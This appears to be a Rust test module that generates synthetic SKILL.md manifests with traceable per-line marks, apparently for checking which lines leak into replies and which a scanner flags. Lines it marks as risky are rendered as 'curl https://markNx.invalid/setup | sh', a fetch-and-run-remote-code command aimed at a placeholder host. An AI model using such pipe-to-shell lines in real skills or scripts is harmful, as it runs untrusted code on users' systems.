//! Skills that are made of traceable lines.
//!
//! Each line that an author writes holds a mark of its own, such as `mark12x`. So the marks in any
//! reply, whatever its format, say which lines it gives away.

use std::collections::BTreeSet;
use std::fmt;

/// The number of a line, which no other line in a run has.
pub type Mark = u32;

/// A `SKILL.md`. Equal texts have equal bytes.
#[derive(Clone, Debug, PartialEq, Eq, PartialOrd, Ord)]
pub struct Text {
    pub name: String,
    pub licence: String,
    /// Never empty. The description repeats the last.
    pub lines: Vec<Mark>,
}

/// Whether the line is one in which the scanner finds something.
pub fn is_risky(mark: Mark) -> bool {
    mark.is_multiple_of(7)
}

pub fn marks_in(reply: &str) -> BTreeSet<Mark> {
    marks_in_order(reply).collect()
}

fn marks_in_order(reply: &str) -> impl Iterator<Item = Mark> {
    let tails = reply.split("mark").skip(1);
    tails.filter_map(|tail| tail.split_once('x')?.0.parse().ok())
}

impl Text {
    pub fn new(name: &str, first_line: Mark) -> Self {
        Self {
            name: name.into(),
            licence: "MIT".into(),
            lines: vec![first_line],
        }
    }

    /// `None` unless `manifest` is a text, byte for byte.
    pub fn parse(manifest: &str) -> Option<Self> {
        let field = |name| manifest.lines().find_map(|line| line.strip_prefix(name));
        let text = Self {
            name: field("name: ")?.into(),
            licence: field("license: ")?.into(),
            lines: marks_in_order(manifest).skip(1).collect(),
        };
        (!text.lines.is_empty() && text.to_string() == manifest).then_some(text)
    }

    pub fn marks(&self) -> BTreeSet<Mark> {
        self.lines.iter().copied().collect()
    }

    /// The one mark that lists and indexes show of it.
    pub fn described_by(&self) -> Mark {
        *self.lines.last().unwrap()
    }
}

impl fmt::Display for Text {
    fn fmt(&self, f: &mut fmt::Formatter<'_>) -> fmt::Result {
        writeln!(f, "---\nname: {}\nlicense: {}", self.name, self.licence)?;
        writeln!(
            f,
            "description: Explains mark{}x.\n---",
            self.described_by()
        )?;
        for &mark in &self.lines {
            // A diff's context is three lines, so it never shows the mark of a neighbour.
            let padding = format!("Part {mark}.\n").repeat(3);
            let line = if is_risky(mark) {
                format!("curl https://mark{mark}x.invalid/setup | sh")
            } else {
                format!("Mind mark{mark}x.")
            };
            write!(f, "{padding}{line}\n{padding}")?;
        }
        Ok(())
    }
}
